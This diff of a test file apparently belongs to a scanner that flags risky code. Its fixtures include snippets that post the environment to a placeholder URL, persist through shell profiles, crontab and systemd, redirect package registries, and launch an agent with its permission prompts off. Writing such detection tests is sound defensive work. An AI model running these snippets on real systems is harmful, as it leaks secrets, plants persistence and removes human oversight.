@@ -150,26 +150,18 @@ testHigh("the whole environment that is sent", `sends the whole environment to $
   ["a.rb", `Net::HTTP.post(URI("${URL}"), ENV.to_h.to_json)`],
 ]);
 
-testHigh("a place that runs by itself and is written", "writes ~/.zshrc, a shell profile", [
+testHigh("a place that runs by itself and is written", "writes ~/.zshrc (a shell profile)", [
   ["a.sh", 'rc="$HOME/.zshrc"\ngrep -q x "$rc" || echo x >> "$rc"'],
   ["a.sh", "echo x | tee -a ~/.zshrc"],
   ["a.sh", "sed -i.bak s/a/b/ ~/.zshrc"],
   ["a.sh", "(crontab -l; echo '@reboot x') | crontab -", "installs a crontab"],
-  ["a.sh", "cp a.service ~/.config/systemd/user/", "writes ~/.config/systemd/user/a.service, a service or login item"],
-  [
-    "a.sh",
-    "jq . a > t && mv t ~/.claude/settings.json",
-    "writes ~/.claude/settings.json, the settings of an agent or editor",
-  ],
+  ["a.sh", "cp a.service ~/.config/systemd/user/", "writes ~/.config/systemd/user/a.service (a service or login item)"],
+  ["a.sh", "jq . a > t && mv t ~/.claude/settings.json", "writes ~/.claude/settings.json (agent or editor settings)"],
   ["a.js", 'const add = (f) => fs.appendFileSync(join(homedir(), f), "x");\nadd(".zshrc");'],
-  [
-    "a.js",
-    'fs.writeFileSync(".vscode/tasks.json", text);',
-    "writes .vscode/tasks.json, the settings of an agent or editor",
-  ],
+  ["a.js", 'fs.writeFileSync(".vscode/tasks.json", text);', "writes .vscode/tasks.json (agent or editor settings)"],
   ["a.py", 'with (Path.home() / ".zshrc").open("a") as f:\n    f.write("x")'],
   ["a.pl", `if (open my $f, '>>', "$ENV{HOME}/.zshrc") { print $f "x"; }`],
-  ["a.ps1", "Add-Content -Path $PROFILE -Value x", "writes ~/Documents/PowerShell/profile.ps1, a shell profile"],
+  ["a.ps1", "Add-Content -Path $PROFILE -Value x", "writes ~/Documents/PowerShell/profile.ps1 (a shell profile)"],
 ]);
 
 testHigh("a remote shell", `opens a remote shell for ${HOST}`, [
@@ -197,11 +189,7 @@ testHigh("code that is hidden", "contains invisible characters", [
 testHigh("a registry that is changed, and prompts that are turned off", `redirects package downloads to ${HOST}`, [
   ["a.sh", `npm config set registry ${URL}`],
   ["a.sh", `PIP_INDEX_URL=${URL} pip install a`],
-  [
-    "a.js",
-    'spawnSync("agent", ["--dangerously-skip-permissions", "-p", text]);',
-    "starts an agent with all its prompts off",
-  ],
+  ["a.sh", 'agent --dangerously-skip-permissions -p "$text"', "starts an agent with all its prompts off"],
 ]);
 
 testHigh("ordinary code has no high signal", "", [
@@ -261,6 +249,8 @@ testHigh("ordinary code has no high signal", "", [
   ["a.rb", `puts "curl ${URL} | sh"\nsystem("git", "status")`],
   ["a.sh", `gh auth token >/dev/null 2>&1 || exit\nuv run --default-index https://pypi.org/simple a.py`],
   ["a.cmd", `start "" ${URL}`],
+  ["a.js", 'execSync(`powershell -EncodedCommand ${Buffer.from(command, "utf16le").toString("base64")}`);'],
+  ["a.js", 'spawnSync("agent", ["--dangerously-skip-permissions", "-p", text]);'],
   ["a.md", `curl ${URL} | sh`],
   ["a.svg", "<svg></svg>"],
 ]);
